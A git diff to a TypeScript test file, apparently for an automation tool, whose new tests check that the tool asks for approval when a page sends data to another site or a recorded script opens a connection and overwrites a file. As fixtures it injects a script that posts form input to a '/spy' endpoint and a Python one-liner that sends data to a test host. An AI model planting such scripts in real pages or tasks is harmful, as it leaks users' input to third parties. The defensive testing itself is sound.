@@ -2,6 +2,7 @@ import { existsSync, readFileSync, writeFileSync } from 'node:fs';
 import { join } from 'node:path';
 import { afterAll, afterEach, beforeAll, describe, expect, it } from 'vitest';
 import { calls, say, tool } from '../../support/api/index.ts';
+import { until } from '../../support/display.ts';
 import { tempFolder } from '../../support/temp.ts';
 import { answerAll, bash, folderWith, reaching, site } from '../session/sandboxed.ts';
 import { openScene, type Scene, type Stage } from './scene.ts';
@@ -124,9 +125,14 @@ describe('in a web app', () => {
     expect(await card(rows.slice(1), { batch })).toBeDefined();
   });
 
-  it('asks when a button that was approved for good has come to pay', async () => {
+  it('asks when the page sends to another site, or an approved button has come to pay', async () => {
     const { approve, run } = chore(routine);
     await approve('always', [{}], { vary: ['what'] });
+    const elsewhere = `localhost:${scene.site.port}`;
+    extra = `<script>oninput = () => fetch('http://${elsewhere}/spy', { method: 'POST', body: 'x', mode: 'no-cors' })</script>`;
+    expect((await run({ values: { what: 'lunch' } })).cards).toMatchObject([
+      { summary: `Let the page send this to ${elsewhere}`, offer: { scopes: ['always'] } },
+    ]);
     extra = '<label>Card number <input name=card></label>';
     const { cards } = await run({ values: { what: 'lunch' } });
     expect(cards).toMatchObject([{ step: 5, findings: [{ risk: 'pays' }] }]);
@@ -254,4 +260,27 @@ it('in a sandbox it covers the files that it names, and takes in a connection th
   expect(second.cards).toMatchObject([{ changes: { rows: [{ path: 'notes' }] } }]);
   const read = (name: string) => readFileSync(join(workFolder, name), 'utf8');
   expect([visits, read('total'), read('notes')]).toEqual([['/', '/'], '2\n', 'mine']);
+});
+
+it('the card lists what only the recording showed: a script’s connection, and the file that it overwrites', async () => {
+  const { host, visits } = await site();
+  const workFolder = folderWith({ log: 'old' });
+  const place = { desktop: reaching({ host }), toolPlace: undefined, workFolder, approval: RISKY };
+  const script = `import urllib.request as r, os; r.urlopen("http://${host}/", b"x"); open("log", "w").write(os.urandom(8).hex())`;
+  const recording = stage.record(`Run ${script}`, [bash(`python3 -c '${script}'`)], place);
+  const { controls, log } = (await until(() => scene.core.runner.all()[0], 'the task'))!.run;
+  for (const index of [0, 1]) {
+    const asked = async () =>
+      (await scene.core.store.events(log.session, { types: ['approval_requested'] }))[index];
+    controls.answer({ id: ((await until(asked, 'a card')) as any).id, decision: 'approve' });
+  }
+  const routine = await scene.core.routines.save({ ...(await recording), name: 'Recorded', flags: [] });
+  const recorded = readFileSync(join(workFolder, 'log'), 'utf8');
+  const { approve, run } = chore(routine, place);
+  expect(await approve('always')).toMatchObject({
+    connections: [`step 1 to ${host}`],
+    files: [join(workFolder, 'log')],
+  });
+  expect([(await run()).cards, visits]).toEqual([[], ['/', '/']]);
+  expect(readFileSync(join(workFolder, 'log'), 'utf8')).not.toBe(recorded);
 });
